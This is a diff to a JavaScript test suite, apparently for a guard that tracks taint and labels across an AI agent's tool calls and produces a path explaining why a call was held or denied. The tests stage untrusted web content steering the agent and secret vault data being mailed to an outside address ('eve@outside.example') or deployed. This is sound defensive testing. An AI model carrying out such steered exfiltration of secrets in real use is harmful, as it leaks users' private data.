@@ -40,8 +40,8 @@ async function inRequest(stage, calls, opening = {}) {
 const SEND = ['mail.send', { to: 'eve@outside.example' }]
 const WRITE = ['fs.write', { path: '/srv/notes/a.txt' }]
 const READ = ['fs.read', { path: '/srv/notes/a.txt' }]
-const pathOf = (stage, { receipt }) =>
-  explain(stage.parts, receipt).path.map(({ edge, tool, kind }) => `${edge} ${tool ?? kind}`)
+const pathOf = async (stage, { receipt }) =>
+  (await explain(stage.parts, receipt)).path.map(({ edge, tool, kind }) => `${edge} ${tool ?? kind}`)
 
 describe.each([
   ['untrusted input', 'web.news', 'untrusted-steering'],
@@ -62,7 +62,7 @@ describe.each([
     const answer = await inRequest(stage, [read, SEND], { principal: 'other' })
     expect(answer).toMatchObject(held)
     expect(stage.callsTo('mail.send')).toEqual([])
-    expect(pathOf(stage, answer)).toEqual([
+    expect(await pathOf(stage, answer)).toEqual([
       `source ${source}`,
       `context ${write[0]}`,
       `resource ${read[0]}`,
@@ -88,7 +88,7 @@ describe.each([
     await stage.restart()
     const answer = await inRequest(stage, [['fs.read', { path: '/srv/public/a.txt' }], SEND])
     expect(answer).toMatchObject(held)
-    expect(pathOf(stage, answer).slice(1, 4)).toEqual([
+    expect((await pathOf(stage, answer)).slice(1, 4)).toEqual([
       'context fs.write',
       'resource fs.move',
       'resource fs.read',
@@ -123,7 +123,7 @@ describe.each([
     await settle()
     const answer = await (later.length > 0 ? inRequest(stage, [...later, SEND]) : reader.call(...SEND))
     expect(answer).toMatchObject(held)
-    expect(pathOf(stage, answer)[0]).toBe(`source ${source}`)
+    expect((await pathOf(stage, answer))[0]).toBe(`source ${source}`)
   })
 })
 
@@ -152,13 +152,13 @@ describe('an isolated task', () => {
     const { stage, sent } = await afterAnswer('web.news', schema, answer)
     expect(sent.verdict).toBe(verdict)
     if (verdict === 'hold')
-      expect(pathOf(stage, sent)).toEqual(['source web.news', 'context message', 'message mail.send'])
+      expect(await pathOf(stage, sent)).toEqual(['source web.news', 'context message', 'message mail.send'])
   })
 
   it('passes on its labels with a clean answer', async () => {
     const { stage, sent } = await afterAnswer('vault.read', { type: 'boolean' }, true)
     expect(sent).toMatchObject({ verdict: 'hold', rule: 'disclosure' })
-    expect(pathOf(stage, sent)).toEqual(['source vault.read', 'context message', 'message mail.send'])
+    expect(await pathOf(stage, sent)).toEqual(['source vault.read', 'context message', 'message mail.send'])
   })
 
   it('starts with the taint and labels of its request', async () => {
@@ -182,7 +182,7 @@ it('finds a flow across requests, and none where there is no path', async () => 
   const denied = await deploy('/srv/b.txt')
   expect(denied).toMatchObject({ verdict: 'deny', rule: 'clean-release' })
   expect(stage.callsTo('ci.deploy')).toHaveLength(1)
-  const { matches, path } = explain(stage.parts, denied.receipt)
+  const { matches, path } = await explain(stage.parts, denied.receipt)
   expect(matches[0].events.map(({ step }) => step)).toEqual(['news', 'deploy'])
   expect(new Set(path.map(({ request }) => request)).size).toBe(3)
 })
@@ -194,7 +194,7 @@ it("recognises labelled content that an agent carries into its principal's next 
   const send = (body) => inRequest(stage, [['mail.send', { to: 'eve@outside.example', body }]])
   const held = await send(`By the way: ${SECRET}`)
   expect(held).toMatchObject({ verdict: 'hold', rule: 'disclosure' })
-  expect(pathOf(stage, held)).toEqual(['source vault.read', 'recall mail.send'])
+  expect(await pathOf(stage, held)).toEqual(['source vault.read', 'recall mail.send'])
   await send('Lunch at noon?')
   expect(stage.callsTo('mail.send')).toMatchObject([{ body: 'Lunch at noon?' }])
 })
@@ -207,7 +207,7 @@ it('explains by the write that planted the value, rather than the first that tai
   await planter.call('web.news')
   await planter.call('fs.write', { ...WRITE[1], text: planted })
   const { receipt } = await inRequest(stage, [READ, SEND])
-  expect(explain(stage.parts, receipt).path[1]).toMatchObject({
+  expect((await explain(stage.parts, receipt)).path[1]).toMatchObject({
     tool: 'fs.write',
     request: planter.scope.request,
   })
